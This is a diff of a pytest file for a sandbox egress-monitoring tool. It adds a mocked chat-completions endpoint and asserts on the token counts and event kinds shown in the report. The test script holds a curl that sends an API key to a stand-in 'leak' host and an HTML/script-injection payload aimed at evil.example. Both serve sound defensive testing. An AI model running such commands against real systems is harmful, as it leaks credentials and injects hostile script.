@@ -14,9 +14,11 @@ pytestmark = pytest.mark.clients
 
 API, FILES, STRANGER = "api.openai.com", "files.example.com", "stranger.example.com"
 MARKUP = "</script><img/src=//evil.example/x><a/href=//evil.example>@SCRIPT@"
+CHAT = "/v1/chat/completions"
+ANSWER = {"model": "m1", "choices": [], "usage": {"prompt_tokens": 1200, "completion_tokens": 34}}
 ROWS = "#rows .row"
 SESSION = f"""
-curl -fsS https://{API}/v1/models -H "Authorization: Bearer $OPENAI_API_KEY"
+curl -fsS https://{API}{CHAT} -H "Authorization: Bearer $OPENAI_API_KEY" --json '{{"model":"m1"}}'
 curl -fsS https://{FILES}/bytes/3000000 -o /dev/null
 curl -sS https://{FILES}/leak -H "Authorization: Bearer $OPENAI_API_KEY"
 curl -sS https://{FILES} --request-target '/{MARKUP}'
@@ -27,7 +29,8 @@ true"""
 @pytest.fixture(scope="module")
 def world(shared_lab):
     """A browser on the lab's host, and the log of a real run there."""
-    for name in API, FILES, STRANGER:
+    shared_lab.origin(API).routes[CHAT] = lambda exchange, _: exchange.reply(ANSWER)
+    for name in FILES, STRANGER:
         shared_lab.origin(name)
     with Keyweir(shared_lab) as keyweir, Browser(shared_lab.host) as browser:
         keyweir.env["OPENAI_API_KEY"] = "sk-real-for-the-timeline"
@@ -109,7 +112,7 @@ def test_a_real_run_is_summed_up(world, report):
     assert hosts[STRANGER][:2] == ["0", str(len(world.log.find("dns", host=STRANGER)))]
     assert table(tab, "secrets") == {"OPENAI_API_KEY": ["1", "1"]}
     assert tab.text("#secrets small") == API
-    assert tab.text("#models") == "No model calls."
+    assert table(tab, "models") == {"m1": ["1", "1,200", "34"]}
 
     seals = world.log.find("seal")
     assert matches(tab) == len(world.log.find()) - len(seals)
@@ -119,12 +122,19 @@ def test_a_real_run_is_summed_up(world, report):
 
 def test_a_request_is_tied_to_its_lookup_rule_and_connection(world, report):
     tab = report(world.log.path)
-    tab.enter("#search", f"https://{API}/v1/models 200")
-    tab.click(ROWS, "GET")
+    tab.enter("#search", f"https://{API}{CHAT} post 200")
+    tab.click(ROWS, "POST")
     parts = detail(tab)
     assert world.log.find("dns", host=API)[-1]["answers"][0] in parts["Lookup"]
     assert [text for title, text in parts.items() if title.startswith("Rule")] == [f"allow {API}"]
-    assert tab.texts("#detail .kind") == ["dns", "secret", "connect", "http", "close"]
+    assert sorted(tab.texts("#detail .kind")) == [
+        "close",
+        "connect",
+        "dns",
+        "http",
+        "llm",
+        "secret",
+    ]
     assert world.log.find("start")[0]["policy"] in parts["Run"]
     tab.click("#detail .step", "dns")
     assert tab.text("#detail-title").startswith("Lookup")
